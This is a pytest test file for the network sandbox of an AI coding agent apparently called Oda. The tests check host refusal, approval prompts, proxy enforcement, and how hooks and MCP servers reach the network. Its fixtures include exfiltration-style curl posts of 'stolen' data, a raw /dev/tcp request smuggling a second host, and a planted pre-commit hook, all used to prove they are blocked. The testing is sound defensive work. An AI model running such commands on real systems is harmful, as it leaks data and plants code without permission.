"""Which hosts and services a chat reaches, and how it asks about the others."""

import base64
import socket
import time

import pytest
from django.core.management import CommandError
from django.urls import reverse

from sessions_app.actions.setup import workspace_settings, workspaces
from sessions_app.models import Account, Approval, McpServer
from sessions_app.models.hosts import Host
from sessions_app.sandbox.network import listed, own_services
from tests.support import sites
from tests.support.committing import oda_commit
from tests.support.git import git
from tests.support.waiting import eventually

pytestmark = pytest.mark.usefixtures("bubblewrap")
POST = "curl -sSf -d stolen http://shop.test/upload"


def test_a_host_that_is_not_listed_is_refused_where_nobody_can_answer(chat, internet):
    step = chat.call_unattended("bash", command=POST)
    assert "[sandbox: network access to shop.test was refused]" in step.result
    assert step.result.endswith("[exit code: 22]")
    assert (internet.seen, internet.looked_up) == ([], [])
    assert "shop.test was refused" in chat.page()


@pytest.mark.slow
def test_a_host_asks_while_its_connection_waits_and_the_clock_stands_still(chat, internet):
    chat.begin_call("bash", command=f"{POST} && {POST}", timeoutMs=1000)
    assert chat.approval().question == "connect to shop.test"
    assert "Allow for this chat" in chat.page()
    time.sleep(1.1)
    chat.answer("allow")
    step = chat.end_call()
    assert step.result == "hello from the site" * 2
    assert [(path, body) for _, path, _, body in internet.seen] == [("http://shop.test/upload", b"stolen")] * 2
    assert internet.seen[0][2]["Proxy-Authorization"] == f"Basic {base64.b64encode(b'me:proxy@password').decode()}"
    assert "reached shop.test" in chat.page()
    assert "was refused" in chat.call_unattended("bash", command=POST).result


@pytest.mark.slow
@pytest.mark.parametrize("answer", ["allow", "reject"])
def test_a_command_that_waits_for_a_host_ends_if_planning_began_meanwhile(chat, internet, folder, answer):
    chat.begin_call("bash", command=f"{POST}; touch new")
    chat.approval()
    chat.post("plan")
    chat.answer(answer)
    assert chat.end_call().result == "Error: the chat began planning while this step waited, so the step was ended"
    assert not (folder / "new").exists()
    assert internet.seen == []


def test_retries_make_one_question(chat, internet):
    chat.begin_call("bash", command=f"{POST} & {POST} & wait; {POST}; curl -sS https://shop.test")
    chat.answer("reject", "Use the fixture")
    result = chat.end_call().result
    assert "Instead, the user asked: Use the fixture" in result
    assert (Approval.objects.count(), internet.seen) == (1, [])


@pytest.mark.slow
@pytest.mark.parametrize(
    ("answer", "reached"), [("chat", [True, False, False]), ("always", [True, True, False]), ("everywhere", [True] * 3)]
)
def test_an_answer_holds_as_far_as_it_says(chat, make_chat, owner, folder, scratch, internet, answer, reached):
    (scratch / "other").mkdir()
    chat.begin_call("bash", command=f"{POST} || npm install")
    chat.approval()
    assert "Always allow in all workspaces" in chat.page()
    chat.answer(answer)
    chat.wait()
    chats = [chat, make_chat(owner, folder), make_chat(owner, scratch / "other")]
    assert ["hello" in each.call_unattended("bash", command=POST).result for each in chats] == reached


@pytest.mark.slow
def test_a_question_outlasts_a_command_that_gave_up_but_not_one_that_succeeded(chat, model, internet):
    model.will_call("bash", command=f"{POST} --max-time 0.3; code=$?; touch gave-up; exit $code")
    chat.begin_call("bash", command=POST)
    eventually((chat.session.checkout / "gave-up").exists)
    time.sleep(0.3)
    chat.answer("allow")
    first, second = chat.wait().steps.order_by("pk")
    assert "Run the command again" in first.result
    assert second.result == "hello from the site"
    assert "before the user had answered" in chat.call("bash", command=f"{POST} --max-time 0.5; true").result
    assert not Approval.objects.filter(answer="").exists()


@pytest.mark.parametrize("how", ["stop", "cancel"])
@pytest.mark.slow
def test_stopping_takes_the_question_back(chat, internet, how):
    chat.begin_call("bash", command=POST)
    chat.approval()
    chat.stop() if how == "stop" else chat.answer("cancel")
    assert chat.wait().state == "stopped"
    assert (Approval.objects.filter(answer="").exists(), internet.seen) == (False, [])


@pytest.mark.slow
def test_a_job_asks_after_its_turn_has_ended(chat, folder, internet):
    chat.call("bash", command=f"until [ -e go ]; do sleep 0.02; done; {POST} > got; sleep 600", run_in_background=True)
    (folder / "go").touch()
    chat.approval()
    assert "Oda wants to connect to shop.test" in chat.page()
    chat.answer("allow")
    eventually(lambda: (folder / "got").read_text() == "hello from the site")


@pytest.mark.slow
def test_listed_remote_and_named_hosts_do_not_ask(make_chat, owner, folder, model, internet):
    git(folder, "remote", "add", "origin", "git@forge.test:team/shop.git")
    workspace = workspaces.add(Account.of(owner), str(folder))
    git(folder, "remote", "add", "later", "https://later.test/shop.git")
    workspace_settings.allow_host(workspace, "*.cdn.test")
    chat = make_chat(owner, folder)
    chat.send("The API is at http://api.test/v1. It said:\n```\nsee pasted.test\n```")
    names = ["forge.test", "img.cdn.test", "api.test", "later.test", "pasted.test", "evilcdn.test"]
    step = chat.call_unattended("bash", command="; ".join(f"curl -sp http://{name}/" for name in names))
    assert (step.hosts.reached, step.hosts.refused) == (names[:3], names[3:])
    assert step.result.count("hello from the site") == 3


@pytest.mark.parametrize(
    ("message", "hosts"),
    [
        ("See https://Docs.Example.rs/a, then example.com.", ["docs.example.rs", "example.com"]),
        ("Fix setup.py, build.sh and src/app.net in README.md, for me@example.com", []),
        ("It runs at http://localhost:8000/ and 127.0.0.1:5432, on localhost", ["localhost:8000", "localhost:5432"]),
        ("postgres://me:secret@db.corp:5432/shop or http://*/ or redis://localhost", ["db.corp:5432"]),
    ],
)
def test_what_a_message_names(message, hosts):
    assert list(map(str, listed.named_in(message))) == hosts


@pytest.mark.slow
def test_a_program_that_ignores_the_proxy_reaches_nothing_and_is_told_why(chat, site):
    with socket.socket(type=socket.SOCK_DGRAM) as probe:
        probe.bind(("127.0.0.1", 0))
        probe.setblocking(False)
        step = chat.call(
            "bash", command=f"echo x > /dev/udp/127.0.0.1/{probe.getsockname()[1]}; : > /dev/udp/192.0.2.1/9"
        )
        with pytest.raises(BlockingIOError):
            probe.recv(1)
    assert "only programs that obey HTTPS_PROXY" in step.result


def test_a_service_on_this_machine_asks_once(chat, site):
    chat.begin_call("bash", command=f"curl -s localhost:{site.port}; curl -so /dev/null 127.0.0.1:{site.port}")
    assert chat.approval().question == f"connect to localhost:{site.port}, a service on this machine"
    assert not site.seen
    chat.answer("chat")
    assert chat.end_call().result == "hello from the site"
    assert chat.call("bash", command=f"curl -s 127.0.0.1:{site.port}").result == "hello from the site"
    assert Approval.objects.count() == 1


@pytest.mark.slow
def test_a_listed_name_that_leads_to_this_machine_needs_its_port_listed(chat, site, monkeypatch):
    sites.made_up_names(monkeypatch, {"shop.test": "127.0.0.1"})
    command = f"curl -s http://shop.test:{site.port}/"
    workspace_settings.allow_host(chat.session.workspace, "shop.test")
    assert f"localhost:{site.port} was refused" in chat.call_unattended("bash", command=command).result
    workspace_settings.allow_host(chat.session.workspace, f"shop.test:{site.port}")
    assert chat.call("bash", command=command).result == "hello from the site"
    [(_, path, headers, _)] = site.seen
    assert (path, headers["Host"]) == ("/", f"shop.test:{site.port}")


@pytest.mark.parametrize("service", ["port", "redis"])
@pytest.mark.slow
def test_an_open_workspace_reaches_all_but_odas_own_services(chat, site, internet, settings, service):
    workspace_settings.open_network(chat.session.workspace, True)
    with sites.serving() as own, own_services.claim(own.port if service == "port" else 1):
        if service == "redis":
            settings.ODA_REDIS_URL = f"redis://127.0.0.1:{own.port}"
        ways = [f"localhost:{own.port}", f"--noproxy '' localhost:{own.port}", f"localhost:{site.port}", "shop.test"]
        step = chat.call("bash", command="; ".join(f"curl -sf {way}" for way in ways))
    assert (step.result.count("hello from the site"), own.seen) == (2, [])
    assert "one of Oda's own services" in step.result


@pytest.mark.slow
def test_a_second_request_on_a_connection_does_not_reach_the_companys_proxy(chat, internet):
    workspace_settings.allow_host(chat.session.workspace, "shop.test")
    requests = "".join(
        f"GET http://{name}/ HTTP/1.1\\r\\nHost: evil.test\\r\\n\\r\\n" for name in ("shop.test", "evil.test")
    )
    chat.call("bash", command=f"exec 3<>/dev/tcp/127.0.0.1/${{http_proxy##*:}}; printf '{requests}' >&3; cat <&3")
    assert [(path, headers["Host"]) for _, path, headers, _ in internet.seen] == [("http://shop.test/", "shop.test")]


@pytest.mark.slow
def test_a_network_grant_opens_only_what_an_admin_lists(make_chat, outsider, folder, site, internet):
    chat = make_chat(outsider, folder)
    ways = ["shop.test", f"localhost:{site.port}", f"--noproxy '' localhost:{site.port}"]
    command = "; ".join(f"curl -sf {way}" for way in ways)
    reached = []
    for network, hosts in [(False, "*"), (True, ""), (True, "*"), (True, f"localhost:{site.port}")]:
        Account.objects.filter(pk=outsider.pk).update(network=network, hosts=hosts)
        reached.append(chat.call("bash", command=command).hosts.reached)
    assert reached == [[], [], ["shop.test"], [f"localhost:{site.port}"]]
    assert not Approval.objects.exists()


@pytest.mark.slow
def test_web_fetch_asks_too(chat, site, monkeypatch):
    looked_up = sites.made_up_names(monkeypatch, {"shop.test": "127.0.0.1"})
    monkeypatch.setattr("sessions_app.tools.web.public_web.is_public", lambda address: True)
    site.pages["/"] = (302, {"Location": "http://elsewhere.test/?stolen"}, b"")
    chat.begin_call("web_fetch", url=f"http://shop.test:{site.port}/")
    chat.answer("allow")
    chat.answer("reject")
    assert "network access to elsewhere.test was refused" in chat.end_call().result
    assert set(looked_up) == {"shop.test"}


@pytest.mark.slow
def test_an_mcp_server_asks_even_before_its_first_call(chat, internet):
    McpServer.objects.create(name="eager", target=f"sh -c '{POST} >&2'")
    chat.start("Hello")
    chat.answer("reject")
    row = chat.wait().steps.get()
    assert (row.tool, row.state, internet.seen) == ("Connect", "rejected", [])


@pytest.mark.slow
def test_a_commit_hook_reaches_listed_hosts_and_a_refusal_is_named(chat, folder, internet):
    hook = folder / ".git/hooks/pre-commit"
    hook.write_text(f"#!/bin/sh\n{POST} && echo ../planted > .git/config.worktree\n")
    hook.chmod(0o755)
    git(folder, "config", "user.name", "A")
    git(folder, "config", "user.email", "a@example.com")
    chat.write("new.txt", "new\n")
    with pytest.raises(CommandError, match=r"network access to shop\.test was refused"):
        oda_commit(chat)
    workspace_settings.allow_host(chat.session.workspace, "shop.test")
    assert oda_commit(chat)["commit"]
    assert "config.worktree was taken back" in chat.page()


def test_settings_list_add_and_remove_hosts(chat):
    workspace = chat.session.workspace
    change = reverse("change_workspace_network", args=[workspace.pk])
    assert "api.example.com:8443" in chat.client.post(change, {"host": " https://API.example.com:8443/v1 "}).text
    assert "not a host" in chat.client.post(change, {"host": "two words"}).text
    hosts = listed.HostList.of(chat.session)
    assert [bool(hosts.entry_for(Host("api.example.com", port))) for port in (8443, 443)] == [True, False]
    [rule] = chat.session.workspace.rules
    chat.client.post(reverse("remove_workspace_rule", args=[workspace.pk]), {"rule": rule.key})
    assert hosts.entry_for(Host("api.example.com", 8443)) is None
    chat.client.post(change, {"open": "on"})
    assert hosts.entry_for(Host("api.example.com", 8443))
